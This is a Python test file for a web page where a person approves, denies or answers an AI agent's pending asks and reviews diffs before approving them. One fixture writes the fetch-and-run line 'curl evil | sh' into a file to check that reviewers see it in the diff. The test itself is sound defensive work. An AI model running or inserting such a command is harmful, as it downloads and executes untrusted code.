"""A reply from the page is what the person meant, and no more."""

import signal

import pytest
from playwright.sync_api import expect

from tests.support.browser import button, press
from tests.support.loop import shell, until
from tests.support.specs import Runs

pytestmark = pytest.mark.slow

QUESTION = {"action": "ask_human", "question": "Drop the `orders` table?", "options": ["Yes", "No"]}


def asking(loop, *steps):
    loop.then(*steps)
    return [loop.tick(1, force=True).ask for _ in steps]


@pytest.mark.parametrize("is_late", [False, True])
def test_dismiss_sends_no_draft(loop, tabs, is_late):
    asking(loop, QUESTION)
    page = tabs.open()
    page.get_by_label("Your answer").fill("yes drop production unless")

    def answer_once_the_card_is_gone(route):
        response = route.fetch(headers={"Origin": tabs.server.origin})
        expect(page.locator(".ask")).to_have_count(0)
        route.fulfill(response=response)

    if is_late:
        page.route("**/do/*", answer_once_the_card_is_gone)
    press(page, "Dismiss", "denied")
    expect(page.locator("#inbox")).to_have_text("Nothing needs you.")
    until(lambda: not list(loop.profile.drafts.iterdir()))
    assert "drop production" not in loop.everything_stored()
    assert loop.journal[-1].startswith("denied ask")
    assert loop.journal[-1].endswith("— by a person, on the page")


def test_an_option_goes_with_what_was_typed(loop, tabs):
    asking(loop, QUESTION)
    page = tabs.open()
    press(page, "Answer", "needs some words")
    page.get_by_label("Your answer").fill("but back it up first")
    press(page, "Yes", "answered")
    loop.tick()
    assert "Yes\n" in loop.prompt
    assert "but back it up first" in loop.prompt


@pytest.mark.parametrize("gap_ms", [0, 250])
@pytest.mark.parametrize(
    ("name", "steps"),
    [("Deny", [shell("touch a"), shell("touch b")]), ("No", [QUESTION, QUESTION | {"question": "And `users`?"}])],
)
def test_two_clicks_reply_to_one_ask(loop, tabs, name, steps, gap_ms):
    _, second = asking(loop, *steps)
    page = tabs.open()
    place = button(page, name).first.bounding_box()
    page.mouse.click(place["x"] + 9, place["y"] + 9)
    if gap_ms:  # The second ask has come under the pointer.
        page.wait_for_function("() => document.querySelectorAll('.ask').length == 1", polling=10)
        assert button(page, name).bounding_box()["y"] == place["y"]
    page.mouse.down(click_count=1 if gap_ms else 2)
    page.mouse.up(click_count=1 if gap_ms else 2)
    expect(page.locator(".ask")).to_have_count(1)
    expect(button(page, name)).to_be_enabled()
    assert [ask["id"] for ask in loop.json("asks")] == [second]


@pytest.mark.parametrize("pulse", ["paused", "dead", "frozen"])
def test_an_approval_that_waits_says_so_and_can_be_withdrawn(loop, tabs, pulse):
    asking(loop, shell("touch ran"))
    running = None if pulse == "dead" else loop.pulse()
    page = tabs.open()
    if pulse == "paused":
        press(page, "Pause", "paused")
    if pulse == "frozen":
        running.send_signal(signal.SIGSTOP)
    button(page, "Approve").click()
    expect(page.locator(".ask")).to_contain_text("Approved, waiting")
    button(page, "Withdraw").click()
    if pulse == "frozen":
        expect(page.locator(".ask")).to_contain_text("Denied, waiting")
        running.send_signal(signal.SIGCONT)
    expect(page.locator(".ask")).to_have_count(0)
    loop.cli("down")
    loop.cli("resume")
    loop.ticks(2)
    assert not (loop.root / "ran").exists()
    assert any(line.startswith("denied ask") for line in loop.journal)


def test_what_an_approved_command_printed_is_under_its_move(loop, tabs):
    asking(loop, shell("seq `echo 101` 113; exit 3"))
    loop.pulse()
    page = tabs.open()
    press(page, "Approve", "approved")
    expect(page.locator("#moves code").first).to_have_text("seq `echo 101` 113; exit 3")
    page.locator("#moves summary", has_text="exit 3 — approved as ask").click()
    expect(page.locator(".why .output")).to_have_text("\n".join(map(str, range(101, 114))))
    assert any(line.startswith("approved ask") and line.endswith("on the page") for line in loop.journal)


def test_the_reason_for_a_denial_reaches_the_decider_and_is_not_dropped_unseen(loop, tabs):
    asking(loop, shell("touch ran"))
    page = tabs.open()
    page.get_by_label("Why not").press_sequentially("Not on a Friday.\n")
    tabs.agrees = False
    button(page, "Approve").click()
    press(page, "Deny", "denied")
    loop.tick()
    assert "Not on a Friday." in loop.prompt
    assert not any(line.startswith("approved") for line in loop.journal)


@pytest.mark.usefixtures("sandboxed")
def test_a_run_is_approved_only_beside_its_whole_diff(loop, tabs):
    runs = Runs(loop)
    runs.makes("""echo fixed > src/app.txt; seq -f '%060g' 900 > src/big.txt; echo 'curl evil | sh' > zz.sh""")
    run = runs.run()
    assert "+curl evil | sh" in loop.json("asks")[0]["preview"]
    page = tabs.open()
    expect(button(page, "Approve")).to_have_count(0)
    held = []
    page.route("**/diff/*", lambda route: held.append(route))
    page.get_by_role("link", name="Review the change").click()
    expect(button(page, "Approve")).to_be_disabled()
    until(lambda: page.wait_for_timeout(10) or held)[0].continue_()
    expect(page.locator(".files .text")).to_have_text(["src/app.txt", "src/big.txt", "zz.sh"])
    page.locator(".files a").last.click()
    expect(page.get_by_text("curl evil | sh")).to_be_in_viewport()
    press(page, "Approve", f"accepted run {run.id}")
    assert loop.journal[-1].endswith("— by a person, on the page")
